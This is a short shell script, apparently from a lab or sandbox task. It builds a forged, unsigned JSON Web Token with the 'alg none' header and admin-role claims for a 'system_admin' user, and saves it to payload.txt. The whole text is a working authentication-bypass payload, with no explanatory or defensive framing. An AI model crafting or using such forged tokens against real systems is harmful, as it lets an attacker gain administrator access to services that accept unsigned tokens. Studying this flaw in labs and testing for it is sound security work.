cd /home/user
b64() { printf %s "$1" | base64 -w0 | tr '+/' '-_' | tr -d =; }
printf '%s.%s.' "$(b64 '{"alg":"none"}')" "$(b64 '{"user":"system_admin","role":"admin"}')" > payload.txt
